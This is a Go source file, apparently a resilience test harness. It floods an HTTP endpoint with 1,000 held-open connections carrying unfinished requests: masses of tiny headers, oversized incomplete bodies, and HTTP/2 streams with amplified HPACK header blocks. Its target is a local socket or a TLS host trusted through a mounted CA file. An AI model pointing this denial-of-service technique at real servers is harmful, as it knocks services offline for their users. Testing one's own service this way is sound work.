//go:build linux

package main

import (
	"bytes"
	"crypto/tls"
	"crypto/x509"
	"fmt"
	"io"
	"net"
	"net/url"
	"os"
	"strings"
	"sync"
	"sync/atomic"
	"time"

	"golang.org/x/net/http2"
	"golang.org/x/net/http2/hpack"
)

// The bounds of a flood.
const (
	floodConnections = 1000
	floodTime        = 15 * time.Second
	floodPause       = 3 * time.Second
)

// flood holds connections to an endpoint, each with requests that keep to the limits and never end. One that is
// closed is made again after a pause. It prints how many it got.
func flood(kind, target string) error {
	endpoint, err := url.Parse(target)
	if err != nil {
		return err
	}
	payload, protocol := unfinished(kind, endpoint)
	if payload == nil {
		return fmt.Errorf("no such kind of flood: %s", kind)
	}
	dial, err := dialer(endpoint, protocol)
	if err != nil {
		return err
	}
	var group sync.WaitGroup
	var made atomic.Int64
	end, handshakes := time.Now().Add(floodTime), make(chan struct{}, 8)
	hold := func() {
		handshakes <- struct{}{}
		conn, err := dial(end)
		if <-handshakes; err != nil {
			return
		}
		defer conn.Close()
		made.Add(1)
		if conn.SetDeadline(end) == nil {
			_, _ = conn.Write(payload)
			_, _ = io.Copy(io.Discard, conn)
		}
	}
	for range floodConnections {
		group.Go(func() {
			for hold(); time.Until(end) > floodPause; hold() {
				time.Sleep(floodPause)
			}
		})
	}
	group.Wait()
	_, err = fmt.Print(made.Load())
	return err
}

func unfinished(kind string, endpoint *url.URL) (payload []byte, protocol string) {
	const form = "application/x-www-form-urlencoded"
	head := fmt.Appendf(nil, "POST %s HTTP/1.1\r\nHost: %s\r\nContent-Type: %s\r\n", endpoint.Path, endpoint.Host, form)
	large := strings.Repeat("x", 60<<10)
	switch kind {
	case "headers": // Many small ones cost far more than their size.
		for i := 0; len(head) < len(large); i++ {
			head = fmt.Appendf(head, "%x:\r\n", i)
		}
		return head, "http/1.1"
	case "bodies":
		return fmt.Appendf(head, "X-Large: %s\r\nContent-Length: %d\r\n\r\n%[1]s%[1]s", large, 128<<10), "http/1.1"
	case "streams":
		var frames, block bytes.Buffer
		frames.WriteString(http2.ClientPreface)
		framer, encoder := http2.NewFramer(&frames, nil), hpack.NewEncoder(&block)
		_ = framer.WriteSettings()
		for stream := range uint32(200) {
			block.Reset()
			for _, field := range [][2]string{{":method", "POST"}, {":scheme", "https"}, {":authority", endpoint.Host}, {":path", endpoint.Path}, {"content-type", form}} {
				_ = encoder.WriteField(hpack.HeaderField{Name: field[0], Value: field[1]})
			}
			for range 1000 { // Each but the first is a byte on the wire.
				_ = encoder.WriteField(hpack.HeaderField{Name: "x", Value: "x"})
			}
			_ = framer.WriteHeaders(http2.HeadersFrameParam{StreamID: 2*stream + 1, BlockFragment: block.Bytes(), EndHeaders: true})
		}
		return frames.Bytes(), http2.NextProtoTLS
	}
	return nil, ""
}

func dialer(endpoint *url.URL, protocol string) (func(deadline time.Time) (net.Conn, error), error) {
	if endpoint.Host == "lanyard" {
		return func(time.Time) (net.Conn, error) { return net.Dial("unix", volume+"/api.sock") }, nil
	}
	ca, err := os.ReadFile(volume + "/ca.crt")
	config := &tls.Config{RootCAs: x509.NewCertPool(), NextProtos: []string{protocol}}
	config.RootCAs.AppendCertsFromPEM(ca)
	return func(deadline time.Time) (net.Conn, error) {
		return tls.DialWithDialer(&net.Dialer{Deadline: deadline}, "tcp", endpoint.Host+":443", config)
	}, err
}
